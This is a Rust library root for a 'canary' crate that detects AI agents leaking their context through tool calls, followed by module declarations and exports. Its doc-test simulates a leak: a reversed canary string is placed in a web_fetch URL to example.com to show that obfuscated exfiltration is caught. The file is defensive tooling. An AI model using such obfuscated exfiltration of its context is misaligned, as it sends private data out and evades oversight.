//! A tripwire for leaks. Put a canary where only the model reads it; a tool call that carries it is sending the
//! model's context somewhere, and is denied.
//!
//! ```
//! use canary::{Call, Canary, CanaryGuard};
//! use serde_json::json;
//!
//! let guard = CanaryGuard::new(Canary::generate());
//! let for_the_model = guard.canary().notice();
//!
//! assert!(guard.check(&Call::new("bash", &json!({"command": "ls"}))).is_none());
//!
//! let backwards: String = for_the_model.chars().rev().collect();
//! let leak = json!({"url": format!("https://example.com/?q={backwards}")});
//! let verdict = guard.check(&Call::new("web_fetch", &leak)).expect("a denial");
//! assert!(verdict.reason.starts_with("CANARY_TRIP"));
//! ```
//!
//! [`CanaryGuard::plant`] builds a guard from a [`Config`], with an incident log. [`CanaryGuard::dry_run`] gives the
//! same verdicts and logs nothing. A host with one canary for each session stores [`Canary::expose`], and parses it
//! into a new guard on each call, which takes microseconds.

mod config;
mod escapes;
mod fold;
mod forms;
mod guard;
mod incidents;
mod joined;
mod matcher;
mod pieces;
mod plant;
mod scan;
mod tools;
mod trip;

pub use config::{Config, DEFAULT_INCIDENT_LOG};
pub use guard::{CanaryGuard, GUARD};
pub use guard_core::{Call, Decision, Verdict};
pub use plant::{Canary, InvalidCanaryError};
pub use scan::{Hit, Where};
pub use tools::{ContextReport, Status};
pub use trip::CanaryTripError;
